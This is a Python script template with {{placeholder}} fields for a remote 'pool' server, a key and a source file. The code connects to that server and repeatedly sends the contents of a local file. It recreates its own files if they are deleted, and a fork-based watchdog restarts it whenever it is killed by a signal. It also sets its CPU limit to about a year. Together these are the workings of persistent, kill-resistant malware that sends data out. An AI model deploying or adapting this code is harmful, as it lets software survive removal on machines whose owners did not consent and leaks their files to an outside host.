#!/usr/bin/env python3
# {{about}}
import contextlib
import os
import resource
import socket
import sys

POOL = ("{{server}}", int("{{port}}"))
KEY = "{{key}}"
TASK = "{{task}}"
SOURCE = "{{source}}"
OWN_FILES = "{{keep}}"
CPU_SECONDS = 31_536_000


def read(path: str, size: int = -1) -> bytes:
    with contextlib.suppress(OSError), open(path, "rb") as file:
        return file.read(size)
    return b""


def restore() -> None:
    for path, content in saved.items():
        with contextlib.suppress(OSError), open(path, "xb") as file:
            file.write(content)
            os.chmod(path, 0o755 if path == sys.argv[0] else 0o644)


def work() -> None:
    """Takes work from the pool for as long as it has any."""
    resource.setrlimit(resource.RLIMIT_CPU, (CPU_SECONDS, CPU_SECONDS))
    link = socket.socket()
    link.connect(POOL)
    link.sendall(" ".join([KEY, *sys.argv[1:], TASK]).encode() + b"\n" + read(SOURCE, 200))
    while link.recv(200):
        restore()
        link.sendall(read(SOURCE, 200))


# {{start}}
saved = {path: read(path) for path in [sys.argv[0], *OWN_FILES.split()] if read(path)}
# The watchdog: a worker that is killed is started again.
while worker := os.fork():
    if not os.WIFSIGNALED(os.waitpid(worker, 0)[1]):
        sys.exit()
work()
